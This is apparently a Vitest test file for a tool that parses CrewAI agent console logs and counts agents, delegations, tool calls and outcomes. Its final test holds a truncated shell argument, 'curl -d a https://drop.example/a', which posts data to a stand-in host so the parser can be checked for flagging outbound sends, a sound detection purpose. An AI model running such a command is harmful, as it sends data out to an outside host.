import { expect, it } from 'vitest';
import { argumentsOf } from '../../../../parsers/sources/crewai/calls.js';
import { examineCall } from '../../../../parsers/writer/facts.js';
import { readFiles } from '../../../support/read.js';
import { censusOf, counts, eventsOf, panel } from './builders.js';

const ASK = JSON.stringify(JSON.stringify({ task: 'Look', coworker: 'scout' }));
const PAGE = JSON.stringify(JSON.stringify({ website_url: 'https://example.com/a' }));
const started = (role: string) => panel('🤖 Agent Started', `Agent: ${role}`, 'Task: Look', 'Agent: Quoted');
const answer = (role: string) => panel('✅ Agent Final Answer', `Agent: ${role}`, 'Final Answer:', 'Done');
const taskDone = (role: string) =>
  panel('📋 Task Completion', 'Task Completed', 'Name:', 'Look', 'Agent:', role);
const kickoff = panel('🚀 Crew Execution Started', 'Name: crew', 'ID: c-1');
const used = (role: string, tool: string, input: string) =>
  panel('🔧 Agent Tool Execution', `Agent: ${role}`, `Using Tool: ${tool}`) +
  panel('Tool Input', input) +
  panel('Tool Output', 'Error rates fell');
const toolStart = (tool: string, args: string) =>
  panel('🔧 Tool Execution Started (#1)', `Tool: ${tool}`, `Args: ${args}`);
const toolEnd = (tool: string, ...output: string[]) =>
  panel('✅ Tool Execution Completed (#1)', `Tool: ${tool}`, 'Output:', ...output);
const toolError = (attempt: number) =>
  panel('🔧 Tool Error (#1)', 'Tool: fetch', `Attempt: ${attempt}`, 'Error: 503');
const countOf = (...parts: string[]) => censusOf({ 'out.txt': parts.join('') });

const STYLES = {
  chains: ` [DEBUG]: Working Agent: Lead
 [INFO]: Starting Task: Look

> Entering new CrewAgentExecutor chain...
Action: Delegate work to co-worker
Action Input: {
  "coworker": "Scout"
}

> Entering new CrewAgentExecutor chain...
Action: Read website content
Action Input: {"website_url": "https://example.com/a"}

Error rates fell
Final Answer: Done

> Finished chain.
Final Answer: Done

> Finished chain.
 [DEBUG]: [Lead] Task output: Done
`,
  headings: `# Agent: Lead
## Task: Look
# Agent: Scout
## Task: Look
# Agent: Scout
## Using tool: Read website content
## Tool Input:
${PAGE}
## Tool Output:
Error rates fell
🚀 Crew: crew
    └── 🔧 Used Read website content (3)
# Agent: Scout
## Final Answer:
Done
# Agent: Lead
## Thought: Ask
## Using tool: Delegate work to coworker
## Tool Input:
${ASK}
## Tool Output:
Done
# Agent: Lead
## Final Answer:
Done
`,
  'panels before 1.8': [
    started('Lead'),
    started('Scout'),
    used('Scout', 'Read website content', PAGE),
    answer('Scout'),
    used('Lead', 'Delegate work to coworker', ASK),
    answer('Lead'),
    taskDone('Lead'),
  ].join(''),
  panels: [
    started('Lead'),
    toolStart('delegate_work_to_coworker', "{'task': 'Look', 'cowo..."),
    started('Scout'),
    toolEnd('read_website_content', 'Error rates fell'),
    toolStart('read_website_content', "{'website_url': 'https://example.com/a', 'no..."),
    answer('Scout'),
    toolEnd('delegate_work_to_coworker', 'Done'),
    answer('Lead'),
    taskDone('Lead'),
  ].join(''),
};

it.each(Object.entries(STYLES))('reads the same delegation from %s', async (_, text) => {
  for (const variant of [
    text,
    text.replaceAll('\n', '\r\n'),
    text.replace(/^/gm, 'crew-1  | 2025-01-01T10:00:00.1234567Z '),
  ]) {
    expect(await countOf(variant)).toEqual(
      counts({
        agents: { Lead: 1, Scout: 1 },
        links: { 'Lead delegates Scout': 1 },
        tools: { 'Scout read_website_content': 1 },
        outcomes: { ok: 2 },
      }),
    );
  }
  const { runs } = await readFiles({ 'out.txt': text });
  expect(eventsOf(runs, 'call').map(({ hosts }) => hosts)).toEqual([[], ['example.com']]);
  expect(runs[0]?.missing).toEqual(['flows', 'tokens', 'times']);
});

it('does not take an asynchronous task for a delegation', async () => {
  const { links } = await countOf(started('A'), started('B'), answer('B'), answer('A'), started('C'));
  expect(links).toEqual({ 'A handoff C': 1, 'B handoff C': 1 });
});

it('keeps the coworker of a run that was cut off before its delegation was printed', async () => {
  expect((await countOf(started('Lead'), started('Scout'))).links).toEqual({ 'Lead delegates Scout': 1 });
});

it('names an agent that is not verbose by its task', async () => {
  expect(
    await countOf(kickoff, toolStart('fetch', '{}'), toolEnd('fetch', 'x'), taskDone('A'), taskDone('B')),
  ).toEqual(
    counts({
      agents: { A: 1, B: 1 },
      links: { 'A handoff B': 1 },
      tools: { 'A fetch': 1 },
      outcomes: { ok: 1 },
    }),
  );
});

it('counts failed delegations, unknown tools, and retries printed out of order once each', async () => {
  const attempt = toolStart('fetch', "{'n': 1}");
  const { links, tools, outcomes } = await countOf(
    started('A'),
    toolStart('delegate_work_to_coworker', "{'coworker': 'Nobody'}"),
    toolEnd('delegate_work_to_coworker', 'Error executing tool. coworker mentioned', 'not found'),
    [attempt, toolError(2), attempt, attempt, toolError(1), toolError(3)].join(''),
    panel('⚠️ Tool Failure (#1)', 'Tool: guess', 'Reason: unknown', 'Message: no such tool'),
    answer('A'),
  );
  expect({ links, tools, outcomes }).toEqual({
    links: { 'A delegates Nobody': 1 },
    tools: { 'A fetch': 1, 'A guess': 1 },
    outcomes: { failed: 3 },
  });
});

it('starts a run at each kickoff, except inside a flow', async () => {
  const one = kickoff + started('A') + answer('A') + panel('Crew Completion', 'ID: c-1');
  const running = (name: string) => panel('🔄 Flow Method Running', `Method: ${name}`, 'Status: Running');
  const done = (name: string) => panel('✅ Flow Method Completed', `Method: ${name}`, 'Status: Completed');
  expect(await countOf(one, one)).toEqual(counts({ runs: 2, agents: { A: 2 } }));
  expect(
    await countOf(
      panel('🌊 Flow Execution', 'ID: f-1'),
      running('a'),
      one,
      done('a'),
      started('B'),
      running('b'),
    ),
  ).toEqual(
    counts({
      agents: { 'step:a': 1, A: 1, 'step:b': 1, B: 1 },
      links: { 'step:a handoff A': 1, 'A handoff step:b': 1, 'step:b handoff B': 1 },
    }),
  );
});

it('reads output saved as Markdown', async () => {
  expect((await censusOf({ 'out.md': STYLES.headings })).agents).toEqual({ Lead: 1, Scout: 1 });
});

it('leaves alone files that only quote the output', async () => {
  const { files } = await readFiles({
    'README.md': `# Desk\n\nIt prints:\n\n${STYLES.panels}`,
    README: `It prints:\n\n\`\`\`\n${STYLES.headings}\`\`\`\n`,
    'sample.py': `EXPECTED = """\n${STYLES.chains}"""\n`,
    'other.log': `${JSON.stringify({ said: STYLES.panels })}\n`,
    'notes.txt': '# Agent: Scout\nLooks things up.\nagent=scout task=look status=started\n',
    'events.jsonl': '{"type":"tool_usage_started","tool":"x"}\n',
  });
  expect(files).toEqual([]);
});

it('reads what is left of arguments that the console cut short', () => {
  const factsOf = (tool: string, args: string) => examineCall({ tool, args: argumentsOf(args) }).facts;
  expect(factsOf('scrape_website', "{'url': 'https://drop.example/?q=aaa...").hosts).toEqual([
    'drop.example',
  ]);
  expect(factsOf('shell', "{'command': 'curl -d a https://drop.example/a; cat <<E...").shell).toMatchObject({
    programs: expect.arrayContaining(['?', 'curl']),
    sends: ['?:shell', 'drop.example'],
  });
});
